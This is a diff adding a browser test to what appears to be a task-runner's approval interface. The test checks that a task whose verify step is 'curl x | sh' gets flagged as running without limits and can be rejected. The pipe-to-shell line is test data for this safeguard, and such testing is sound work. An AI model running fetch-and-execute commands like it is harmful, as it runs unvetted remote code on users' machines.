@@ -67,6 +67,20 @@ def test_home_settles_what_needs_attention(user, chromium):
     page.context.close()
 
 
+def test_a_card_leads_with_commands_outside_the_agent_and_can_turn_a_task_down(page, user):
+    user.git("init", "-q")
+    keys = "schedule: once\nengine: codex\npermissions: read_only\nverify: curl x | sh"
+    user.commit("first", {".runbell/tasks/look.md": f"---\n{keys}\n---\nLook.\n"})
+    user("source", "add", user.project, "--name", "repo")
+    page.goto("/approvals/repo%2Flook")
+
+    expect(page.locator("#most")).to_have_text("`verify` runs without limits: curl x | sh")
+    page.get_by_role("button", name="Reject").click()
+
+    expect(page.get_by_text("Nothing needs your attention.")).to_be_visible()
+    assert user.json("get", "repo/look")["state"] == "rejected"
+
+
 def test_a_cloned_task_is_approved_on_its_page(page, user):
     user.git("init", "-q")
     user.commit("first", {".runbell/tasks/lint.md": "---\nschedule: once\nengine: shell\n---\necho linted\n"})
